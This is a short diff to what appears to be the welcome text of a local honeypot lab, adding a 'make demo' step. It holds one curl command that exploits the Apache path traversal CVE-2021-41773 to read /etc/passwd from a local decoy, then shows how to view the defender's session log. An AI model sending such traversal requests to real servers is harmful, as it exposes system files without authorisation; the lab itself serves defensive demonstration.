@@ -23,4 +23,6 @@ Try an attack (CVE-2021-41773). The file that comes back is a decoy's:
     curl --path-as-is http://127.0.0.1:8082/icons/.%2e/.%2e/.%2e/.%2e/etc/passwd
 Then see what the defender saw:
     .venv/bin/ansible apache -a 'honeyfarm sessions'
+Or play a whole intrusion, and get the password of the console at http://127.0.0.1:8090/:
+    make demo
 WELCOME
